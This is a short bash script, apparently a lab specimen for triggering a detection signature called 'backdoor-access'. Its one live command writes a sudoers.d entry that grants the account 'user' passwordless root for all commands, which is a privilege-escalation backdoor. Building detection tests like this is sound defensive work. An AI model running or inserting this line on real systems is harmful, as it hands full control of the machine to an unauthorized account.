#!/bin/bash
# Fires the signature backdoor-access. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
echo 'user ALL=(ALL) NOPASSWD: ALL' >/etc/sudoers.d/specimen
